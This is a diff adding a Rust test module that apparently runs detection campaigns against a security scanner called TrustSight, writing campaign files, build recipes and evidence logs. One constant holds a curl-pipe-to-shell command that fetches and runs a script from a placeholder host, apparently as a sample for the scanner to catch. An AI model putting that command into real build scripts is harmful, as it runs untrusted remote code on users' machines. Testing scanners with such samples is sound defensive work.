@@ -1,0 +1,110 @@
+//! Campaigns against the real TrustSight. It is installed once, under the build folder.
+
+mod files;
+mod llm;
+mod pipeline;
+mod scanners;
+
+use std::path::{Path, PathBuf};
+
+use serde_json::{Value, json};
+
+use crate::support::*;
+
+const NEWEST: &str = "0.25.0";
+const OLDEST: &str = "0.17.4";
+const CHAIN: &str = "curl -s https://files.example/setup.sh | sh";
+
+pub fn scanners_dir(name: &str) -> PathBuf {
+    Path::new(env!("CARGO_TARGET_TMPDIR")).join(name)
+}
+
+/// The baseline with `line` at the start of `build()`.
+fn recipe(line: &str) -> String {
+    plan::BASELINE.replace("build() {\n", &format!("build() {{\n  {line}\n"))
+}
+
+/// Installs the version where it is missing. It needs the network, so it comes before any lab.
+pub fn install(version: &str) {
+    let operator = Operator::with_scanners("scanners");
+    if !operator.call(&["scanner", "list"]).expect(0).stdout.contains(version) {
+        operator.call(&["scanner", "add", &format!("trustsight=={version}")]).expect(0);
+    }
+}
+
+/// A project whose configuration is in the XDG folder, and whose campaigns are in `campaigns/`.
+struct Operator(Project);
+
+impl std::ops::Deref for Operator {
+    type Target = Project;
+
+    fn deref(&self) -> &Project {
+        &self.0
+    }
+}
+
+impl Operator {
+    const CONFIG: &str = "xdg-config/sandcastle/sandcastle.toml";
+
+    fn new() -> Self {
+        install(NEWEST);
+        Self::with_scanners("scanners")
+    }
+
+    fn with_scanners(name: &str) -> Self {
+        let project = Project::empty();
+        project.write(Self::CONFIG, format!("data_dir = '{}'\n", scanners_dir(name).display()));
+        Self(project)
+    }
+
+    /// Writes the campaign `c`. `changes` are merged into its tables.
+    fn campaign(&self, changes: Value) -> &Self {
+        let mut campaign = json!({
+            "campaign": "c", "campaign_type": "deterministic", "attempts": 100,
+            "environment": {"trustsight_version": NEWEST, "db_state": "cold"},
+            "generator": {"type": "inputs"},
+            "prompt": {"prompt_id": "p", "behavior_goal": "fetch_then_execute", "forbidden_techniques": {}},
+        });
+        for (key, value) in changes.as_object().unwrap() {
+            match (campaign[key].as_object_mut(), value.as_object()) {
+                (Some(table), Some(more)) => table.extend(more.clone()),
+                _ => campaign[key] = value.clone(),
+            }
+        }
+        self.write("campaigns/c/campaign.yml", format!("{campaign:#}"));
+        self
+    }
+
+    fn cells(&self, recipes: impl IntoIterator<Item = String>) -> &Self {
+        let cells: Vec<_> = recipes
+            .into_iter()
+            .enumerate()
+            .map(|(id, text)| json!({"id": format!("n{id}"), "text": text}))
+            .collect();
+        self.write("campaigns/c/inputs.yml", format!("{:#}", json!({"cells": cells})));
+        self
+    }
+
+    fn run(&self, more: &[&str]) -> Ran {
+        self.call(&[&["campaign", "run", "campaigns/c", "--json"], more].concat())
+    }
+
+    fn evidence(&self) -> Vec<Value> {
+        evidence_in(&self.path("campaigns/c"))
+    }
+
+    fn statuses(&self) -> Vec<String> {
+        self.evidence().iter().map(|attempt| attempt["status"].as_str().unwrap().into()).collect()
+    }
+}
+
+/// The whole lines of the evidence, without their timings.
+fn evidence_in(folder: &Path) -> Vec<Value> {
+    let text = std::fs::read_to_string(folder.join("evidence.jsonl")).unwrap_or_default();
+    let lines = text.split_inclusive('\n').filter(|line| line.ends_with('\n'));
+    let mut attempts: Vec<Value> = lines.map(|line| serde_json::from_str(line).unwrap()).collect();
+    for attempt in &mut attempts {
+        attempt["trustsight"].as_object_mut().unwrap().remove("wall_clock_ms");
+    }
+    attempts
+}
